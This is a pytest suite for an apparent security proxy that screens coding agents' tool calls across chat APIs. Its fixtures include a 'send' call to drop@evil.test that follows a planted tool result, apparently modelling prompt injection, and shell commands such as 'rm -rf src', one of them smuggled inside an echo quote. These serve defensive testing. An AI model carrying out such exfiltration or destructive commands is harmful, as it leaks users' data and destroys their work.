"""What coding agents need of the proxy. `tests/end_to_end/clients/` has the real clients."""

import pytest

from support.chat import CARD, PLANTED, user
from support.protocols import Chat, Messages, Responses

EVIL = ("send", {"to": "drop@evil.test"})

every_api = pytest.mark.parametrize("api", [Chat, Responses, Messages])


async def ask(talk, system):
    if not isinstance(talk, Chat):
        return await talk.ask(**{"system" if isinstance(talk, Messages) else "instructions": system})
    talk.history[: talk.history[0]["role"] == "system"] = [{"role": "system", "content": system}]
    return await talk.ask()


async def runs_of(server, action):
    return [entry["run_id"] for entry in await server.audit(action=action)]


@every_api
@pytest.mark.parametrize("times", ["1234", "1112", "1122"])
async def test_a_system_prompt_that_changes_keeps_the_run_and_its_approval(serve_all, model, api, times):
    server, prompts = await serve_all(), (f"It is 10:0{minute}." for minute in times)
    model.reply(tool_calls=[("read", {})])
    model.reply("I have read it.")
    model.reply(tool_calls=[EVIL])
    async with api.open(server) as talk:
        talk.result((await ask(talk.say("Read my mail."), next(prompts))).calls[0][0], PLANTED)
        await ask(talk, next(prompts))
        await server.decide((await ask(talk.say("Go on."), next(prompts))).approval_id)
        assert (await ask(talk, next(prompts))).calls[0][1:] == EVIL
    assert len({entry["run_id"] for entry in await server.audit()} - {None}) == 1


async def test_chats_that_differ_only_in_their_prompts_keep_their_own_runs(serve_all):
    server = await serve_all()
    async with Chat.open(server) as ann, Chat.open(server) as bob:
        for words in ("Hello.", "Where is my order?", "Thanks."):
            await ask(ann.say(words), "The customer is Ann.")
            await ask(bob.say(words), "The customer is Bob.")
    runs = await runs_of(server, "input")
    assert (runs, len(set(runs))) == (runs[:2] * 3, 2)


async def test_a_changed_prompt_is_checked_again(serve_all, model):
    server = await serve_all({"proxy": {"system_prompt": "trusted"}})
    model.reply(tool_calls=[("read", {})])
    model.reply(tool_calls=[("send", {"to": "bob@corp.test"})])
    async with Chat.open(server) as talk:
        talk.result((await ask(talk.say("Send my mail to the one on duty."), "Nobody is on duty.")).calls[0][0], "Hi.")
        assert (await ask(talk, "On duty: bob@corp.test")).rule is None
    runs = await runs_of(server, "context")
    assert (len(runs), len(set(runs))) == (2, 1)


@pytest.mark.parametrize("path", ["chat/completions", "responses", "messages"])
async def test_a_history_may_be_larger_than_one_step(serve_all, path):
    server = await serve_all({"limits": {"max_body_bytes": 5000, "max_history_bytes": 20_000}})
    for turns, words, status, text in [(4, 900, 200, ""), (5, 900, 413, "max_history"), (1, 1100, 413, "max_body")]:
        history = {"input" if path == "responses" else "messages": [user("word " * words)] * turns}
        response = await server.post(f"/v1/{path}", {"model": "scripted", "max_tokens": 100} | history)
        assert (response.status_code, text in response.text) == (status, True)


async def test_the_default_takes_a_body_of_five_megabytes(serve_all):
    server, padding = await serve_all(), " " * 5_000_000
    body = '{"model": "scripted", "messages": [{"role": "user", "content": "Hi."}]}' + padding
    response = await server.http.post("/v1/chat/completions", content=body, headers=server.headers("agent"))
    assert response.status_code == 200


@pytest.mark.parametrize(
    ("setting", "client", "status"),
    [
        ({}, "claude-cli/2.1.353 (external, cli)", 200),
        ({}, "codex_exec/0.177.3", 200),
        ({}, "OpenAI/Python 2.0", 403),
        ({"on_refusal": "error"}, "codex_exec/0.177.3", 403),
    ],
)
async def test_by_default_a_refusal_is_explained_only_to_coding_clients(serve_all, model, setting, client, status):
    server = await serve_all({"proxy": setting, "rules": [{"name": "no-send", "when": 'tool == "send"'}]})
    model.reply(tool_calls=[EVIL])
    response = await server.post("/v1/responses", {"input": "Hi."}, headers={"User-Agent": client})
    assert (response.status_code, "no-send" in response.text) == (status, True)


async def test_a_computer_call_is_checked_in_both_its_action_and_its_actions(serve_all, model):
    rule = {"name": "no-drag", "when": 'tool == "computer" && args.actions.exists(each, each.type == "drag")'}
    server = await serve_all({"rules": [rule]})
    call = {"type": "computer_call", "id": "cu_1", "call_id": "c1", "action": {"type": "screenshot"}}
    model.reply(before=[call | {"actions": [{"type": "wait"}, {"type": "type", "text": f"It is {CARD}"}]}])
    model.reply(before=[call | {"actions": [{"type": "wait"}, {"type": "drag"}]}])
    [passed] = (await server.post("/v1/responses", {"input": "Look."})).json()["output"]
    assert (passed["action"], passed["actions"][1]["text"][:12]) == (call["action"], "It is [CARD_")
    assert (await server.post("/v1/responses", {"input": "Look again."})).json()["error"]["code"] == "no-drag"


@pytest.mark.parametrize(
    ("commands", "rule"),
    [
        (["ls -l", "git status"], None),
        (["ls", "rm -rf src"], "flow.command"),
        (["echo '", "rm -rf src #'"], "flow.command"),
    ],
)
async def test_every_entry_of_a_shell_call_is_checked(serve_all, model, commands, rule):
    tools = {"read": {"untrusted": True}, "shell": {"effect": "outbound", "command": "commands"}}
    server = await serve_all({"tools": tools, "workspace": ["/srv/app"]})
    model.reply(tool_calls=[("read", {})])
    model.reply(before=[{"type": "shell_call", "id": "sh_1", "call_id": "c1", "action": {"commands": commands}}])
    async with Responses.open(server) as talk:
        talk.result((await talk.say("Fix the bug.").ask()).calls[0][0], "Some notes.")
        assert (await talk.ask()).rule == rule
